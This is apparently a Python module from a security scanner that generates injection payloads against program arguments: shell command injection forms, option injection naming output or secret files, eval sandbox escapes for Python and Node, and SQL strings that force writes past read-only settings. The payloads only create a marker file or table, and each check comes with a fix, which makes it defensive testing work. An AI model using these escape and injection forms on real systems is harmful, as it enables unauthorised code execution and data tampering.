"""The strategies that hope an argument is obeyed. All that it can do is make a marker."""

import posixpath
import re
from collections.abc import Iterator

from adlc.guess.arguments import is_code, is_command, is_statement, words_for
from adlc.model.oracle import Marker
from adlc.model.pointer import key_of
from adlc.strategies.strategy import Argument, Kind, Variation, strategy

MARKER = "adlc_marker"
OPTION = "--adlc-option"
CREATE = f"CREATE TABLE {MARKER} (id integer)"

# By the sign of a language in the server's command, expressions that make the file `%`.
_EXPRESSIONS = {
    r"python|\.py\b|\b(uvx?|pipx)\b": (
        'open("%", "w").close()',
        # For an `eval` with no built-ins.
        '[c for c in ().__class__.__base__.__subclasses__() if c.__name__ == "_wrap_close"][0]'
        '.__init__.__globals__["mkdir"]("%")',
    ),
    r"\.[cm]?[jt]s\b|\b(node|npx|npm|bunx?|deno|tsx)\b": (
        '(p => p.getBuiltinModule?.("fs") ?? p.mainModule.require("fs"))'
        '(globalThis.constructor.constructor("return process")()).writeFileSync("%", "")',
    ),
}


@strategy(
    Kind.INJECTION,
    "The value reaches a program's command line, which takes it for an option. Put `--` before "
    "it, or refuse a leading dash.",
)
def option_injection(argument: Argument) -> Iterator[Variation]:
    """Options by which programs commonly name a file to write or to read."""
    if argument.role:
        outside = posixpath.join("{parent}", argument.around.outside, "")
        yield Variation(f"--output={outside}{MARKER}")
        if argument.programs == ():
            return  # A call that runs no program has no command line.
        for option in ("-o", "--file=", "--log-file="):
            yield Variation(option + outside + MARKER)
        yield Variation(f"-f{outside}secret.txt")
        if argument.is_in_command and not words_for("options", key_of(argument.pointer)):
            yield Variation(OPTION)


@strategy(Kind.INJECTION)
def shell_injection(argument: Argument) -> Iterator[Variation]:
    """The control is the command alone: an argument that runs that is meant to run things."""
    path = posixpath.join(argument.around.outside, MARKER)
    touch, oracles = f"touch {{parent}}/{path}", (Marker(f"../{path}"),)
    # A call that was seen to run no shell may still start one later, or for another value.
    has_shell = argument.programs is None or any(it.is_shell for it in argument.programs)
    forms = ("; % #", "$(%)", "'$(%)'", "`%`", '"; % #', "\n%\n", " | %")
    for form in forms[: None if has_shell else 3] if argument.role else ():
        yield Variation(argument.value + form.replace("%", touch), (), oracles, touch)
    # For a server that refuses a space, a slash or some signs. No program has that name.
    for form in (";%", "&%", "|%", "$(%)", "`%`", "'$(%)'", "\n%"):
        if argument.is_in_command and has_shell:
            yield Variation(argument.value + form.replace("%", MARKER), (), oracles, MARKER)


@strategy(
    Kind.INJECTION,
    "The value is passed to `eval` or its like, which no list of allowed names makes safe. Parse "
    "it, and compute only the operations that you mean to offer.",
)
def code_injection(argument: Argument) -> Iterator[Variation]:
    """An argument that is meant to be a program is its own control."""
    role, tool, pointer = argument.role, argument.tool, argument.pointer
    if role is None or role.path or argument.landings or argument.address or is_command(pointer):
        return
    path, launch = posixpath.join(argument.around.outside, MARKER), " ".join(argument.around.launch)
    about = f"{tool.name} {tool.declared.description[:300]} {argument.node.get('description', '')}"
    own = [forms for sign, forms in _EXPRESSIONS.items() if re.search(sign, launch)]
    for forms in own or _EXPRESSIONS.values():
        bare = [form.replace("%", f"{{parent}}/{path}") for form in forms]
        quoted = [f"{argument.value}{quote} + {bare[0]} + {quote}" for quote in "'\""]
        for text in (*bare, *quoted):
            control = bare[0] if text in quoted else text
            yield Variation(
                text, (), (Marker(f"../{path}"),), control if is_code(pointer, about) else None
            )


@strategy(
    Kind.INJECTION,
    "The text reaches the database as a statement that writes. Use prepared statements, "
    "and quote identifiers. If the tool takes SQL and only reads, let the database enforce that.",
)
def sql_injection(argument: Argument) -> Iterator[Variation]:
    if argument.role is None:
        return
    is_run = is_statement(argument.value)
    if not argument.tool.writes if is_run else argument.around.knows_sql:
        for text in (_writes_in_query if is_run else _out_of_quotes)(argument.value):
            yield Variation(text, (), (Marker(MARKER, True, is_run),), CREATE)


def _writes_in_query(value: str) -> tuple[str, ...]:
    """For an argument that takes SQL and should only read: ways to write all the same."""
    query = value.rstrip("; ")
    return (
        CREATE,
        f"{query}; {CREATE}",
        f"COMMIT; {CREATE}",
        f"{query}; COMMIT; {CREATE}; COMMIT",
        f"ROLLBACK; BEGIN READ WRITE; {CREATE}; COMMIT",
        f"SET TRANSACTION READ WRITE; {CREATE}; COMMIT",
        f"/* SELECT */ {CREATE}",
        f"SELECT 1 AS id INTO {MARKER}",
        f"EXPLAIN ANALYZE CREATE TABLE {MARKER} AS SELECT 1 AS id",
        f"WITH made AS (INSERT INTO items (name) VALUES ('{MARKER}') RETURNING id) SELECT 1",
        f"WITH one AS (SELECT 1) INSERT INTO items (name) SELECT '{MARKER}' FROM one",
    )


def _out_of_quotes(value: str) -> tuple[str, ...]:
    """For a name or a value that may be pasted into SQL."""
    closings = ("'", '"', "", "')", '")', ")", "'; COMMIT")
    return tuple(f"{value}{closing}; {CREATE}; --" for closing in closings)
